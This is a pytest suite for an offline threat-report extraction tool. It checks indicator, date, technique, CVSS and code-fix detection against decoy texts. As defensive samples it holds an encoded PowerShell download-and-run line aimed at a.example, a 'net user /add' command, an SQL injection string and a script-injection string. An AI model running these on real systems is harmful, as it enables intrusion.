"""Each of the thirty tasks, offline: a text that it must answer, and one that it must not."""

import base64
import json
import socket
import subprocess
import textwrap
from html.parser import HTMLParser
from itertools import pairwise
from pathlib import Path

import pytest
from hypothesis import given
from hypothesis import strategies as st

from centralized.cyberteam import MODULES, TASKS, Hunt, KnowledgeBase, Workflow
from centralized.cyberteam.facts import Entry, Example
from centralized.cyberteam.indicators import defanged, indicators_in
from centralized.cyberteam.prose import sentences
from centralized.cyberteam.tasks.table import in_order
from experiments.recipes.cyberteam.inputs import samples
from fedlab import InputError

WORKFLOW = Workflow(None, KnowledgeBase.sample())
REPORTS = list(samples().reports.values())
SQL = "An SQL injection in a WordPress plugin lets a remote attacker in."
NO_FLAW = "A remote user of the WordPress plugin saw no vulnerability."
SENTENCE = object()  # the finding is the first sentence

# The task, a text, the values found, words of their evidence, and a text with nothing to find.
CASES = [
    (1, "They ran lampRAT and a backdoor called Zorblat.", ["S9002", "Zorblat"], "lampRAT",
     "The Linux backdoor was not MothLantern."),
    (2, "We saw HashHeron and BrineLock.", ["G9002"], "BrineLock",
     "We saw a backdoor called Zorblat."),
    (3, "From March 4, 2031 at 9 pm, every 2 hours.", ["2031-03-04", "21:00", "every 2 hours"],
     "9 pm", "It may 4 times hit build 2031-13-45."),
    (4, "A Chinese state-sponsored unit helps Grey Wader.", ["China", "Veldoria"], "Grey Wader",
     "It targeted Chinese banks."),
    (5, "It targeted the U.S. and South Korean firms.", ["United States", "South Korea"],
     "South Korean", "They sent us turkey on fine china."),
    (6, "It attacked 40 hospitals and a bank.", ["Healthcare", "Finance"], "40 hospitals",
     "The author studied at a university."),
    (7, "See hxxp://A[.]example/X, 192.0.2[.]1 and Dropbox.",
     ["http://a.example/X", "192.0.2.1", "Dropbox"], "192.0.2[.]1",
     "Version 192.0.2.1 of ASP.NET has run.sh."),
    (8, "ReedShell hit online shops.", ["G9003"], "ReedShell", "ReedShell was seen."),
    (9, "It called https://cdn.ledger-sync.example/z.", ["C9001"], "ledger-sync",
     "It called https://cdn.ledger.example/z."),
    (10, r"It drops a.dll in C:\Temp. It sleeps.", SENTENCE, "drops",
     "It did not write any files."),
    (11, "It beacons over DNS. It sleeps.", SENTENCE, "DNS", "There was no lateral movement."),
    (12, "They stole browser cookies. They left.", SENTENCE, "cookies",
     "The password policy is long."),
    (13, "Excel spawned rundll32. It slept.", SENTENCE, "rundll32",
     "Excel never spawned rundll32."),
    (14, "They ran net user bob /add and left.", ["net user bob /add"], "/add",
     "The net effect was a `value` in PowerShell."),
    (15, "They escalated to root. They left.", SENTENCE, "root",
     "We escalated the ticket to the root cause team."),
    (16, "It kills the antivirus. It sleeps.", SENTENCE, "antivirus",
     "The antivirus raised an alert."),
    (17, "At 10:00 it deleted files. At 09:00 it beaconed.",
     ["At 09:00 it beaconed.", "At 10:00 it deleted files."], "beaconed", "At 10:00 we had tea."),
    (18, "They dumped LSASS memory. They used T1086.", ["T1059.001", "T1003.001"], "T1086",
     "No password spraying was seen. We had tea."),
    (19, "The flaw needs physical access.", ["AV:P"], "physical access",
     "The door needs physical access."),
    (20, "The flaw is a race condition.", ["AC:H"], "race condition",
     "The test has a race condition."),
    (21, "The flaw is open to authenticated users.", ["PR:L"], "authenticated",
     "The wiki is open to authenticated users."),
    (22, "The flaw fires when a victim clicks.", ["UI:R"], "victim clicks",
     "The bell rings when a user clicks."),
    (23, "The flaw allows a sandbox escape.", ["S:C"], "sandbox escape",
     "The toddler made a sandbox escape."),
    (24, "The flaw causes a denial of service.", ["C:N", "I:N", "A:H"], "denial of service",
     "The storm caused a crash."),
    (25, "It has a cross-site scripting flaw.", ["6.1"], "cross-site scripting", NO_FLAW),
    (26, "It used T1490.", ["M1053"], "T1490", "We had tea."),
    (27, "We saw 192.0.2.1.", ["Block 192.0.2.1 at the firewall."], "192.0.2.1",
     "We saw 10.0.0.1."),
    (28, "It has an XSS flaw in `a.innerHTML = b`.",
     ["--- a\n+++ b\n@@ -1 +1 @@\n-a.innerHTML = b\n+a.textContent = b"], "innerHTML",
     "It has `a.innerHTML = b`."),
    (29, SQL, ["wp-cli"], "WordPress", NO_FLAW),
    (30, "They used cve-2099-1002 in Operation Low Tide.", ["CVE-2099-1002", "CVE-2099-1003"],
     "Low Tide", "Version 2099-1002 is out."),
]  # fmt: skip


def answer(text, task, workflow=WORKFLOW):
    return workflow.run(text, task)[task]


def test_every_task_has_its_case():
    assert [case[0] for case in CASES] == list(TASKS) == list(range(1, 31))


@pytest.mark.parametrize(
    ("task", "text", "values", "evidence", "other"), CASES, ids=map(str, TASKS)
)
def test_a_task_finds_what_is_there_and_nothing_else(task, text, values, evidence, other):
    found = answer(text, task)
    assert found.values == ([text.partition(". ")[0] + "."] if values is SENTENCE else values)
    assert any(evidence in span.of(text) for span in found.spans)
    assert all(finding.spans for finding in found.findings)
    assert answer(other, task).findings == ()


def test_on_the_samples_each_task_calls_exactly_its_own_modules():
    texts = [*REPORTS, "Its flaw lets an attacker read any order by a search.", "In Peru."]
    called = {task: set() for task in TASKS}
    texts.append("T1685 and T1485 were used to delete backups.")
    extra = Entry("mitigation", "M9001", "Offline backups", techniques=("T1485",))
    workflow = Workflow(None, KnowledgeBase.sample() + KnowledgeBase((extra,)))
    for text in texts:
        for task, own in workflow.run(text).items():
            called[task] |= {call.module for call in own.trace}
    assert called == {number: set(task.modules) for number, task in TASKS.items()}
    assert set().union(*called.values()) == set(MODULES)


@pytest.mark.parametrize(
    ("text", "metrics"),
    [
        ("A remote unauthenticated attacker can crash it through the flaw.", "NLNNUNNH"),
        ("The flaw gives a local attacker arbitrary code execution, with no user interaction.",
         "LLLNUHHH"),
        ("The flaw is open on the same subnet, and requires admin rights to run code.", "ALHNUHHH"),
        ("CVSS:3.0/AV:P/AC:H/PR:H/UI:R/S:U/C:L/I:N/A:N, av:n/ac:h/pr:l/ui:r/s:c/c:l/i:h/a:n.",
         "NHLRCLHN"),
    ],
)  # fmt: skip
def test_vectors_by_rules_or_as_stated(text, metrics):
    assert "".join(part[-1] for part in WORKFLOW.run(text, 25).vector.split("/")[1:]) == metrics


def test_learned_metrics_agree_with_scikit_learn_and_show_their_words():
    from sklearn.feature_extraction.text import TfidfVectorizer
    from sklearn.linear_model import LogisticRegression
    from sklearn.pipeline import make_pipeline

    words = {"N": "wire", "L": "desk", "P": "hand"}
    labels = [(av, ui) for av in words for ui in "NR"] * 9
    texts = [
        f"flaw {words[av]} {'lure' * (ui == 'R')} x{n % 7}" for n, (av, ui) in enumerate(labels)
    ]
    vectors = (f"AV:{av}/AC:L/PR:N/UI:{ui}/S:U/C:H/I:H/A:H" for av, ui in labels)
    workflow = Workflow(None, KnowledgeBase(vectors=tuple(map(Example, texts, vectors))))
    asked = ["flaw desk lure", "flaw hand x1", "flaw wire desk desk", "flaw x3 lure wire"]
    for place, task in enumerate((19, 22)):
        tfidf = TfidfVectorizer(ngram_range=(1, 2), sublinear_tf=True)
        own = make_pipeline(tfidf, LogisticRegression(C=10)).fit(texts, [y[place] for y in labels])
        assert [answer(t, task, workflow).values[0][-1] for t in asked] == list(own.predict(asked))
    assert "desk" in [span.of(asked[0]) for span in answer(asked[0], 19, workflow).spans]


def test_tasks_build_on_what_they_need():
    assert "inferred: from Service account to root" in [
        each.label for each in answer("It runs as www-data. Later it runs as root.", 15).findings
    ]
    assert not answer("It runs as root. Later it runs as www-data.", 15).findings
    hidden = base64.b64encode("IEX (iwr a.example)".encode("utf-16-le")).decode()
    hunt = WORKFLOW.run(f"Seen:\n```\npowershell -enc {hidden}\n```", 16)
    assert "decodes to: IEX (iwr a.example)" in hunt[14].findings[0].detail
    assert hunt[14].findings[0].label == "encoded, downloads, runs fetched text"
    assert hunt[16].findings[0].label == "encoded"
    assert answer("They brought HashHeron.", 12).findings[0].label == "a tool for credentials"
    assert answer(f"T1490 and T1486. {SQL}", 26).values[:2] == ["M1051", "M1053"]
    assert WORKFLOW.run("Tea.", 9, {8: ["G9001"], 7: ["198.51.100.77"]})[9].values == ["C9002"]
    assert answer("A path traversal in the Gatepost VPN.", 30).values == ["CVE-2099-1003"]
    assert answer("They used CVE-2099-1003.", 29).values == ["firmware"]  # by its advisory


def test_events_follow_zones_years_and_earlier():
    text = (
        "On 2 January 2031 at 01:00 UTC+3 it beaconed. On January 1 at 23:00 UTC it deleted files. "
        "Then it dumped LSASS. Before that it killed the antivirus. In May 2030 it was obfuscated."
    )
    order = [value.split()[-1] for value in answer(text, 17).values]
    assert order == ["obfuscated.", "beaconed.", "files.", "antivirus.", "LSASS."]
    dates = answer("On 01/02/2031, 13/02/2031 and 02/13/2031 at 12 am.", 3).findings
    assert [(each.value, each.label) for each in dates] == [
        ("01/02/2031", "ambiguous date"),
        ("2031-02-13", "date"),
        ("00:00", "time"),
    ]


def test_places_have_roles():
    text = "A group based in Peru targeted Chile, from a server hosted in Mali."
    assert [(each.value, each.detail) for each in answer(text, 5).findings] == [
        ("Peru", "origin"),
        ("Chile", "target"),
        ("Mali", "infrastructure"),
    ]


def test_everyday_words_name_software_only_beside_a_cue():
    names = {"S1": "Play", "S2": "Mimikatz", "S3": "HTTPClient", "S4": "Cobalt Strike"}
    workflow = Workflow(
        None, KnowledgeBase(tuple(Entry("software", *own) for own in names.items()))
    )
    assert not answer("Play it again on an HTTP client.", 1, workflow).findings
    text = "Play ransomware ran mimikatz.exe and CobaltStrike."
    assert answer(text, 1, workflow).values == ["S1", "S2", "S4"]


def test_the_mended_query_is_safe_and_the_quoted_one_is_not():
    import sqlite3

    diff = answer(REPORTS[2], 28).values[0]
    before, after = (line[1:] for line in diff.splitlines()[-2:])
    cursor = sqlite3.connect(":memory:").execute("CREATE TABLE orders AS SELECT 'a' AS ref")
    assert before == "cursor.execute(f\"SELECT * FROM orders WHERE ref = '{ref}'\")"
    assert after == 'cursor.execute("SELECT * FROM orders WHERE ref = ?", (ref,))'
    query = after.split('"')[1]
    assert [len(cursor.execute(query, (r,)).fetchall()) for r in ("a", "' OR ''='")] == [1, 0]
    cursor.connection.close()


@given(st.sets(st.integers(1, 30), min_size=1))
def test_tasks_come_with_their_ancestors_and_after_them(wanted):
    order = list(WORKFLOW.run("Tea.", wanted))
    assert all(set(TASKS[task].needs) <= set(order[:n]) for n, task in enumerate(order))
    assert set(order) == wanted | {need for task in order for need in TASKS[task].needs}


def test_bad_input_is_named():
    with pytest.raises(InputError, match="circle"):
        in_order([2], {1: [2], 2: [1]})
    for arguments, message in [
        ((" ",), "not empty"),
        (("a", 31), "no task 31"),
        (("a", ["TTP Extractoin"]), "Did you mean ttp extraction"),
    ]:
        with pytest.raises(InputError, match=message):
            WORKFLOW.run(*arguments)
    for modules, message in [({"POS": "offline"}, "no module POS"), ({"NER": "model"}, "an llm")]:
        with pytest.raises(InputError, match=message):
            Workflow(None, KnowledgeBase(), modules)
    assert list(WORKFLOW.run("a", "temporal pattern matching")) == [3]


PARTS = [case[1] for case in CASES] + [
    "\n",
    "\r\n\r\n",
    "`",
    "```\n",
    "İ",
    "ß",
    "[.]",
    "http://",
    "<b>",
]
TEXTS = st.lists(st.sampled_from(PARTS) | st.text(max_size=6), max_size=8).map(
    lambda p: " ".join([*p, "x"])
)


@given(TEXTS)
def test_any_text_has_sound_spans_and_survives_json(text):
    hunt = WORKFLOW.run(text)
    assert all(0 <= s.start < s.end <= len(text) for own in hunt.values() for s in own.spans)
    assert Hunt.from_dict(json.loads(json.dumps(hunt.as_dict()))).answers == hunt.answers
    own = sentences(text)
    assert all(first.end <= second.start for first, second in pairwise(own))
    assert [c for s in own for c in s.of(text) if c.isalnum()] == [c for c in text if c.isalnum()]


@given(
    st.ip_addresses(network="198.51.100.0/24") | st.ip_addresses(network="2001:db8::/32"),
    st.from_regex(r"[a-z]{1,8}\.example", fullmatch=True),
)
def test_defanging_loses_no_indicator(address, host):
    values = [str(address), host, f"https://{host}/A(b)", f"me@{host}"]
    text = f"See ({', '.join(values)})."
    assert [each.value for each in indicators_in(text)] == values
    assert [each.value for each in indicators_in(defanged(text))] == values
    assert host not in defanged(text)


def test_wrapped_lines_and_windows_line_ends_change_no_finding():
    text = REPORTS[0].replace("`", "")
    wrapped = "\r\n\r\n".join(
        "\r\n".join(textwrap.wrap(p, 200, break_on_hyphens=False)) for p in text.split("\n\n")
    )
    first, second = WORKFLOW.run(text), WORKFLOW.run(wrapped)
    assert {n: own.values for n, own in first.items()} == {n: a.values for n, a in second.items()}


def test_nothing_is_contacted_or_run(monkeypatch):
    def refuse(*arguments, **_):
        pytest.fail(f"It reached for {arguments}")

    for module, name in [(socket, "socket"), (socket, "getaddrinfo"), (subprocess, "Popen")]:
        monkeypatch.setattr(module, name, refuse)
    monkeypatch.setattr("os.system", refuse)
    workflow = Workflow(lambda _: "open('ran', 'w')", KnowledgeBase.sample(), {"CLS": "offline"})
    text = REPORTS[2]
    assert workflow.run(text)[28].values == ["open('ran', 'w')"]
    assert "static[.]till-cdn[.]example" in WORKFLOW.run(text).html()
    assert not Path("ran").exists()


class Page(HTMLParser):
    def __init__(self, html):
        super().__init__()
        self.tags, self.links, self.ids, self.source, self.marked = set(), [], set(), "", []
        self._in_source = self._in_mark = False
        self.feed(html)

    def handle_starttag(self, tag, attributes):
        own = dict(attributes)
        self.tags.add(tag)
        self.ids.add(f"#{own.get('id')}")
        self.links += [value for name, value in own.items() if name in ("href", "src")]
        self._in_source |= own.get("class") == "source"
        self._in_mark = tag == "mark"

    def handle_endtag(self, tag):
        self._in_source &= tag != "div"
        self._in_mark = False

    def handle_data(self, data):
        if self._in_source:
            self.source += data
            self.marked += [self._in_mark] * len(data)


def test_the_page_marks_exactly_the_evidence_and_keeps_text_as_text():
    text = 'Tea & <i>cake</i>.\nIt drops a file "><script>x</script> from http://a.example/{{7}}.'
    hunt = WORKFLOW.run(text)
    page = Page(hunt.html("<img src=x>"))
    evidence = {n for own in hunt.values() for span in own.spans for n in range(*span)}
    assert page.source == text
    assert {n for n, is_marked in enumerate(page.marked) if is_marked} == evidence != set()
    assert not page.tags & {"script", "img", "i"}
    assert set() < set(page.links) <= page.ids


@pytest.mark.parametrize(
    ("text", "kept"),
    [
        ("See https://vendor.example/kb/1 for details. Contact soc@clinic.example.", []),
        ("It is listed at https://www.cisa.gov/kev and on notcisa.gov.", ["notcisa.gov"]),
        ("Indicators\na.example\n\n## References\n- https://blog.example/post", ["a.example"]),
        (
            "References\nhxxps://b[.]example/x\n\nHosts\n1. c.example",
            ["https://b.example/x", "c.example"],
        ),
        (
            "The implants report back to d.example, and contact e.example.",
            ["d.example", "e.example"],
        ),
    ],
)
def test_references_and_contacts_are_no_infrastructure(text, kept):
    assert answer(text, 7).values == kept


@pytest.mark.parametrize(
    ("text", "first", "last"),
    [
        (
            "Published 14 May 2024\nIt ran from February 12 to March 3, 2024.",
            "2024-02-12",
            "2024-03-03",
        ),
        ("It ran from June 1 to March 3, 2024.", "2023-06-01", "2024-03-03"),
        ("It began on 30 December 2023. It ended on January 2.", "2023-12-30", "2024-01-02"),
        ("Date: 2024-01-10\nIt began on May 5. It ended on January 4.", "2023-05-05", "2024-01-04"),
    ],
)
def test_the_activity_has_its_years_and_not_the_reports_own_date(text, first, last):
    assert answer(text, 3).summary == f"Active from {first} to {last}."


def test_an_alias_that_is_shared_goes_to_the_one_that_is_meant():
    entries = (
        Entry("actor", "G9101", "APT91", aliases=("Warm Otter", "Late Frost")),
        Entry("actor", "G9102", "APT92", aliases=("Late Frost", "Zorbanak")),
        Entry("software", "S9101", "WarmCar", aliases=("WarmOtter",)),
        Entry("software", "S9102", "Zorbanak"),
    )
    workflow = Workflow(None, KnowledgeBase(entries))
    hunt = workflow.run("The group APT91, or Warm Otter, or Late Frost, came back.", 8)
    assert (hunt[8].values, hunt[1].values) == (["G9101"], [])
    assert answer("The group Late Frost came back.", 8, workflow).values == ["G9101", "G9102"]
    assert answer("They ran Zorbanak.", 1, workflow).values == ["S9102"]
